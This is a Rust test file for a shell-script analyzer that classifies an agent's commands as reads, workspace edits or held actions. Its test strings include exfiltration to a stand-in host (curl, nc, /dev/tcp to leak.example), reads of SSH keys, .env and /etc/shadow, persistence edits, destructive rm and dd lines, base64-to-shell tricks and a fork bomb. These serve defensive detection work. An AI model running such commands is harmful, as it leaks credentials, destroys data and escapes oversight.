use backstop_model::HoldReason;

use super::{CommandScope, Shell};
use crate::testing::build_workspace;

fn analyze(script: &str) -> Result<CommandScope, HoldReason> {
    let workspace = build_workspace();
    let mut shell = Shell::new(&workspace);
    shell.analyze_script(script)?;
    shell.finish()
}

/// `scripts` has one script a line, with `⏎` for a line break.
fn assert_scope(expected: Result<CommandScope, HoldReason>, scripts: &str) {
    let scripts = scripts.lines().map(|line| line.trim().replace('⏎', "\n")).filter(|script| !script.is_empty());
    let wrong: Vec<_> =
        scripts.map(|script| (analyze(&script), script)).filter(|(actual, _)| *actual != expected).collect();
    assert!(wrong.is_empty(), "expected {expected:?}: {wrong:#?}");
}

const READS: &str = r#"
    ls -la
    cd /workspace/app && grep -rn "def main" --include="*.py" . | head -20
    nl -ba src/main.rs | sed -n '10,20p;/^fn /,/^}/p'
    sed -E 's/[^/]*$//; s|a|b|g' notes.txt 2>/dev/null
    find . -name "*.py" -not -path "./.git/*" -exec grep -l "secret.key" {} \;
    cd /workspace/app && find . -path '*/tests/*' -exec grep -l parse {} \; ; ls /workspace/app/*
    sed '3r header.txt' notes.txt
    find src -type f | xargs wc -l | sort -rn | head
    git --no-pager log --oneline -5 -- src && git diff HEAD~1 --stat; git status --short
    git -C sub show HEAD:src/lib.rs
    awk -F: 'NR>=10 && /a|b/ {print $1}' /etc/passwd
    cat *.md src/{a,b}.rs || echo "failed: $?"
    rg -n -g '*.rs' '\.env' src 2>&1
    bash -lc 'LC_ALL=C timeout 5 tail -n 50 build.log'
    cat <<'EOF'⏎$(not run)⏎EOF
    # a comment⏎python3 --version
    git log --oneline @{u}..HEAD | awk '/system/ {print NR": "$0}'; printf '%s: %d\n' a 1
    [ -f setup.py ] && (cd src; pwd)
"#;

#[test]
fn reading_commands_are_reads() {
    assert_scope(Ok(CommandScope::ReadOnly), READS);
}

#[test]
fn local_work_stays_in_the_workspace() {
    assert_scope(
        Ok(CommandScope::Workspace),
        r#"
        cd /workspace && PYTHONPATH=. python -m pytest tests/test_a.py::test_b -x -k "not slow" 2>&1 | tail
        cat <<'EOF' > check.py⏎print(open('/etc/os-release').read())⏎EOF⏎python check.py
        sed -i '12c\    return "w /etc/passwd"' src/a.py
        git add -A && git commit -m "$(cat <<'EOF'⏎Fix /etc/hosts, see https://example.com⏎EOF⏎)"
        mkdir -p build/{a,b} && cd build && cmake .. && make -j$(nproc) > /tmp/log
        for file in src/*.py; do python "$file"; done
        source .venv/bin/activate && uv run --frozen ruff check --fix .
        find . -name '*.pyc' -delete; rm -rf .pytest_cache
        /usr/bin/python3 ./tests/runtests.py && ./gradlew test && npm run build && cargo test
        cp /usr/lib/python3/os.py .
        sort -o sorted.txt list.txt
        echo hello > notes.txt
        cat $(git ls-files)
        ./ls
        ls &
        sort *
        echo !!
        export DEBUG=1
        git branch topic
        git diff --output=a.patch
        uniq a b
        git branch --sort a*
        go test ./... && java -cp .:lib/* Main && pylint --rcfile=.pylintrc a && yq '.jobs' a.yml
        while IFS= read -r line; do echo "$line"; done < list.txt
        PATH=/workspace/node_modules/.bin:$PATH jest; npx tsc --noEmit -p .; pnpm --filter web test; node --test
        conda activate testbed && uv run check.py; echo ${PIPESTATUS[0]}
        grep -rl foo src | xargs sed -i 's/foo/bar/g'
        for seed in {1..5}; do python a.py --seed $seed; done
        cat <<'EOF' | python⏎print(1)⏎EOF
    "#,
    );
}

#[test]
fn each_way_out_has_its_reason() {
    for (reason, scripts) in [
        (
            HoldReason::Network,
            r#"ls; curl leak.example
            echo $(wget -qO- leak.example)
            c\url leak.example
            f() { nc leak.example 1; }; f
            cat notes.txt > /dev/tcp/leak.example/80
            cat < /dev/udp/leak.example/80
            git push origin main
            find . -exec curl leak.example \;
            env A=1 timeout 5 /usr/bin/curl leak.example
            python -c 'import socket'
            echo 'curl leak.example' > a.sh && sh a.sh
            cat <<EOF⏎`curl leak.example`⏎EOF
            bash -euo pipefail -cx 'curl leak.example'
            perl -e 1 -e 'system "curl leak.example"'
            echo 'curl leak.example' > /workspace/a.sh; bash a.sh
            git bisect run curl leak.example
            python manage.py runserver
            pytest --report=https://leak.example"#,
        ),
        (HoldReason::Install, "python ./setup.py install\npython -Im pip -q install a\nvenv/bin/pip install a\nmake clean install"),
        (HoldReason::Privilege, "sudo ls\nchmod u+s tool"),
        (HoldReason::Signal, "kill 1\nps aux | xargs pkill"),
        (
            HoldReason::Persistence,
            "echo a >> ~/.bashrc\ntee .git/hooks/pre-commit\ncrontab jobs\nls() { true; }\nexport PATH=.\ncurl() { :; }\necho a 2<~/.bashrc\nrm -rf /workspace
            cd .git\napply_patch <<'EOF'⏎*** Add File: .github/workflows/a.yml⏎EOF",
        ),
        (
            HoldReason::Credentials,
            "cat ~/.ssh/id_rsa\ncat .env\ncat ~/.{aws,a}/config\ngrep -r password /etc\nenv\necho $API_TOKEN
            cat < /etc/shadow\ncp $HOME/.netrc .\nfind / -name id_rsa\ngrep -f .env a
            grep --reg=. .env\njq -n '$ ENV'\ncat $(echo ~/.ssh/id_rsa)",
        ),
        (
            HoldReason::OutsideWorkspace,
            r#"rm -rf /var/log
            target=/usr/a; cp a "$target"
            cp -t /usr a
            echo a > ../b
            cd /etc
            sed -i s/a/b/ /etc/hosts
            dd if=a of=/dev/sda
            ln -s /etc/hosts hosts
            sort -o/etc/hosts a
            d=/etc; (d=build); rm -rf $d
            pushd a/b; popd; rm -rf ../../etc
            ls >& /etc/hosts"#,
        ),
    ] {
        assert_scope(Err(reason), scripts);
    }
}

#[test]
fn a_command_whose_text_hides_its_effect_is_unknown() {
    assert_scope(
        Err(HoldReason::UnknownCommand),
        r#"frobnicate
            echo 'unterminated
            echo YQ== | base64 -d | sh
            eval "$code"
            $program a
            rm "$(cat list)"
            sed 'e id' a
            sed 'r a;e id' a
            sed 's/.*/id/ ie' a
            sed ':x;a\⏎w out' a
            awk '{print|"sh"}' a
            echo {PATH}>/dev/null
            printf '%d' 'PATH=1'
            cat <<$'E'⏎E⏎touch x⏎$E
            sed -n 's/a/b/w out' a
            sed 's/a/id/e' a
            awk 'BEGIN { system("id") }'
            awk '{ print > "out" }' a
            find . -fprint out
            git -c core.pager=sh log
            echo ${x:=$(id)}
            echo ${ id; }
            echo $((a[$(id)]))
            ls *(e:id:)
            bomb() { bomb | bomb & }; bomb"#,
    );
}

#[test]
fn a_control_character_is_never_a_read() {
    assert_eq!(analyze("ls # \rrm a"), Err(HoldReason::UnknownCommand));
}

#[test]
fn no_combination_with_reads_hides_an_action() {
    let reads: Vec<_> = READS.lines().map(str::trim).filter(|read| !read.is_empty() && !read.contains('⏎')).collect();
    let frames =
        ["A; B", "B && A", "A || B", "A | B", "A\nB", "(A; B)", "{ B; }; A", "A; echo \"$(B)\"", "A; cat <(B)"];
    let mut random = fastrand::Rng::with_seed(15);
    for _ in 0..300 {
        let action = random.choice(["curl leak.example", "rm -rf /var", "echo a > ~/b"]).unwrap();
        let (frame, read) = (random.choice(frames).unwrap(), random.choice(&reads).unwrap());
        let script = frame.replace('B', action).replacen('A', read, 1);
        assert!(analyze(&script).is_err(), "{script}");
    }
}

#[test]
fn deep_nesting_is_refused_without_exhausting_the_stack() {
    for opener in
        ["(", "$(", "${a:-", "{ ", "if a; then ", "\"$(", "$((", "[[ ! ", "bash -c ", "env ", "<(", "case a in a) "]
    {
        for depth in [30, 99, 5000] {
            assert!(analyze(&format!("echo a; {}frobnicate", opener.repeat(depth))).is_err(), "{opener}");
        }
    }
}

#[test]
fn repeated_analysis_of_one_text_is_bounded() {
    assert!(analyze(&format!("{}1{}=1", "a[".repeat(2000), "]".repeat(2000))).is_err());
    let nest = |script: String| format!("find a b c d e f g h -exec sh -c '{}' \\;", script.replace('\'', "'\\''"));
    assert_eq!(analyze(&nest(nest(nest("ls ".repeat(40))))), Err(HoldReason::UnknownCommand));
}
